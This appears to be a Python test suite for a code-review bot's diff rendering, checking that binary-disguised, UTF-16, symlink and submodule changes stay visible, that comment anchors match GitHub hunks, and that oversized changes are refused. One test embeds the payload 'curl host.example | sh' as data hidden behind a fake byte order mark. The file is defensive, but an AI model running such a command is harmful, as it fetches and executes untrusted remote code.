"""What a diff shows, where a comment may go, and how large a change may be."""

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from bot.core import extent
from bot.core.diff import as_text
from bot.core.errors import GatecrewError
from bot.simulator.github import hunks
from bot.simulator.github.git import Git
from bot.workspace.repository import Repository
from tests.support.trees import EXECUTABLE, PNG, SUBMODULE, SYMLINK, History

TWENTY = "".join(f"line {number}\n" for number in range(1, 21))


@pytest.fixture(scope="module")
def history(tmp_path_factory):
    return History(tmp_path_factory.mktemp("diffs"))


@pytest.fixture
def git_calls(monkeypatch):
    calls, git = [], Repository.git
    monkeypatch.setattr(
        Repository, "git", lambda self, *args, **kw: calls.append(args) or git(self, *args, **kw)
    )
    return calls


@pytest.mark.parametrize(
    ("old", "new", "text"),
    [
        ("x\n", None, "(deleted)\n@@\n   1 -x\n"),
        (None, "", "(added; empty)\n"),
        ("", None, "(deleted; empty)\n"),
        ("x\n", ("x\n", EXECUTABLE), "(modified; was plain file, now executable)\n"),
        ("x\n", "x", "(modified)\n@@\n     -x\n   1 +x\n     \\ No newline at end of file\n"),
        (None, ("../key", SYMLINK), "(added; symlink)\n@@\n   1 +../key\n"),
        (PNG, ("../key", SYMLINK), "   1 +../key\n"),
        (("a" * 40, SUBMODULE), ("b" * 40, SUBMODULE), f"   1 +Subproject commit {'b' * 40}\n"),
        ("x\n".encode("utf-16"), ("b" * 40, SUBMODULE), "     -x\n@@\n   1 +Subproject commit b"),
        (None, ("日本語の文章です\n" * 9).encode("utf-16"), "   9 +日本語の文章です\n"),
        (None, b"#!/bin/sh\n#" + b"\0" * 99 + b"\nship\n", "   3 +ship\n"),
        ("keep\n", b"keep\n#\xff" + b"\0" * 99 + b"\nship\n", "   3 +ship\n"),
        ("keep\n", b"#\0\0\0\0\0\1\1\1\nship\n", "   2 +ship\n"),
        (None, b"#\0\0\0\0\0\nship\n", "   2 +ship\n"),
        (PNG, PNG * 2, "(modified; binary, not shown)\n"),
    ],
)
def test_every_kind_of_change_is_visible(history, old, new, text):
    assert text in history.diff({"f": old}, {"f": new}).numbered()


@pytest.mark.parametrize("path", ["a.mts", "a.kts", "A.groovy", "a.R", "a.bat", "ci/Jenkinsfile"])
def test_source_cannot_pass_as_binary(history, path):
    content = PNG + b"\nship\n"

    assert "+ship\n" in history.diff({}, {path: content}).numbered()
    assert "+ship\n" in history.diff({"a": content}, {"a": None, path: content}).numbered()


@pytest.mark.parametrize("mark", [b"\xff\xfe", b"\xfe\xff", b"\xff\xfe "])
@pytest.mark.parametrize("padding", [5, 500])
@pytest.mark.parametrize("code", ["<?php ship(); ?>", "curl host.example | sh"])
def test_a_false_byte_order_mark_hides_nothing(history, mark, padding, code):
    assert code in history.diff({}, {"f": mark + code.encode() + b"\0a" * padding}).numbered()


@pytest.mark.parametrize("codec", ["utf-16-le", "utf-16-be"])
def test_true_utf_16_whose_bytes_look_like_ascii_is_still_decoded(codec):
    text = "ここでたすけてください\n我们在这个文件中保存所有用户数据\n╔════╗\n" * 3

    assert as_text(f"\ufeff{text}".encode(codec)) == text


def test_a_binary_file_that_only_moves_or_changes_mode_is_described(history):
    diff = history.diff({"a": PNG, "c": PNG * 2}, {"a": None, "b": PNG, "c": (PNG * 2, EXECUTABLE)})

    assert [file.description for file in diff.files] == [
        "b (renamed from a)",
        "c (modified; was plain file, now executable)",
    ]


def test_a_range_is_shown_only_within_one_hunk(history):
    edited = TWENTY.replace("line 2\n", "two\n").replace("line 19", "nineteen")

    (file,) = history.diff({"f": TWENTY}, {"f": edited}).files

    ranges = [(1, 5), (5, 5), (16, 20), (1, 6), (5, 16), (4, 2), (20, 21)]
    assert [file.shows(*each) for each in ranges] == [True] * 3 + [False] * 4


def test_a_nul_far_from_the_edit_leaves_github_no_hunk(history):
    old = "#\0\n" + TWENTY

    (file,) = history.diff({"a.py": old}, {"a.py": old + "more\n"}).files

    assert (file.added_lines, file.shows(22)) == ({22}, False)


def test_a_mirror_from_an_earlier_version_is_brought_up_to_date(tmp_path):
    (History(tmp_path).repository.path / "info/attributes").write_text("*.ps1 diff\n")
    history = History(tmp_path)

    diff = history.diff({}, {"a.ps1": "Write\n".encode("utf-16"), "b.py": "\0\nfound\n"})

    assert "   1 +Write\n" in diff.numbered()
    assert history.repository.git("grep", "-Ih", "found", history.head) == b"found\n"


PATHS = ["a.py", "notes", "ação/é.txt", 'q "x".py', "new\nline", "-:*.py", "caf\udce9", ":R1\t2\t"]
ENCODINGS = ["utf-8", "utf-8", "utf-8-sig", "latin-1", "utf-16"]
LINES = st.sampled_from([*(f"line {n}" for n in range(12)), "", "é", "@@ -1 +1 @@", "-- a", "\f"])


@st.composite
def versions(draw):
    """Of one file, before and after an edit."""
    lines = (
        draw(st.sampled_from([[], [], [], ["\0"]])) + TWENTY.split("\n")[: draw(st.integers(0, 21))]
    )
    edited = list(lines)
    for at in draw(st.lists(st.integers(0, len(lines)), max_size=3)):
        edited[at : at + draw(st.integers(0, 2))] = draw(st.lists(LINES, max_size=2))
    end, encoding = draw(st.sampled_from(["\n", "\r\n"])), draw(st.sampled_from(ENCODINGS))
    old, new = (end.join(each).encode(encoding) for each in (lines, edited))
    others = [None, PNG, (b"target", SYMLINK), ("a" * 40, SUBMODULE), (new, EXECUTABLE)]
    return draw(st.sampled_from([old] * 9 + others)), draw(st.sampled_from([new] * 9 + others))


@st.composite
def changes(draw):
    files = draw(st.dictionaries(st.sampled_from(PATHS), versions(), min_size=1, max_size=3))
    after = dict.fromkeys(files)
    for path, (_, new) in files.items():
        after[draw(st.sampled_from([path, path, f"moved/{path}"]))] = new
    return {path: old for path, (old, _) in files.items()}, after


class Anchor:
    start_side = None

    def __init__(self, file, start, end):
        self.path, self.side, self.line = file.path, file.side, end
        self.start_line = start if start < end else None


@settings(max_examples=50)
@given(changes())
def test_an_anchor_that_we_accept_github_accepts_and_no_line_is_lost(history, change):
    diff = history.diff(*change)

    github = hunks.Diff(Git(history.repository.path), history.base, history.head)
    for file in diff.files:
        ranges = [(a, b) for a in range(30) for b in range(a, 30) if file.shows(a, b)]
        widest = {max(b for a, b in ranges if a <= start): start for start, _ in ranges[::-1]}
        for end, start in widest.items():
            assert github.can_anchor(Anchor(file, start, end))
        if not file.binary:
            old, new = (lines_in(history, blob) for blob in (file.old_blob, file.blob))
            assert all(f" +{line}\n" in file.numbered() for line in new - old)
            assert all(f" -{line}\n" in file.numbered() for line in old - new)


def lines_in(history, blob):
    text = as_text(history.repository.git("cat-file", "blob", blob)) if blob else ""
    return set((text or "").replace("\r", "␍").replace("\0", "␀").split("\n")) - {""}


def test_the_largest_change_is_read_with_its_renames(history):
    def text(number):
        return "".join(f"{number} line {line}\n" for line in range(20))

    old = {f"old/{n}.py": text(n) for n in range(3000)}
    new = {f"new/{n}_moved.py": text(n) + "more\n" * (n % 2) for n in range(3000)}

    diff = history.diff(old, dict.fromkeys(old) | new)

    assert [file.status for file in diff.files] == ["renamed"] * 3000
    assert diff.within(["old/7.py"]).numbered().endswith("  21 +more\n")


@pytest.mark.parametrize(
    ("files", "words"),
    [
        ({f"{n}": "" for n in range(3001)}, "at least 3,001 files, where the limit is 3,000"),
        ({"a": "x\n" * 200_000, "b": "y\n"}, "200,001 changed lines.* largest file is a"),
        ({"a": ("x\n" * 200_000).encode("utf-16"), "b": "y\n"}, "200,001 changed lines"),
        ({"a": "x" * 1_000_001}, "1,000,001 bytes"),
        ({"a": ("x" * 400_000).encode("utf-16"), "b": "y" * 600_001}, "1,000,001 bytes"),
    ],
)
def test_a_change_past_a_limit_is_refused_before_any_patch(
    history, git_calls, monkeypatch, files, words
):
    monkeypatch.setattr(extent, "MAX_BYTES", 1_000_000)

    with pytest.raises(GatecrewError, match=words) as refusal:
        history.diff({}, files)

    assert "Split it" in str(refusal.value)
    assert not any("--patch" in call for call in git_calls)


def test_a_change_of_exactly_the_most_lines_is_read(history):
    assert history.diff({}, {"a": "x\n" * 200_000}).files[0].size == "+200000 -0"


def test_many_binary_and_wide_files_take_few_calls_to_git(history, git_calls):
    images = {f"{n}.png": PNG + b"%d" % n for n in range(100)}
    texts = {f"{n}.txt": f"text {n}\n".encode("utf-16") for n in range(100)}

    diff = history.diff({}, images | texts)

    assert {file.path for file in diff.files if file.binary} == set(images)
    assert diff.by_path["42.txt"].numbered() == "=== 42.txt (added)\n@@\n   1 +text 42\n"
    assert len(git_calls) < 20
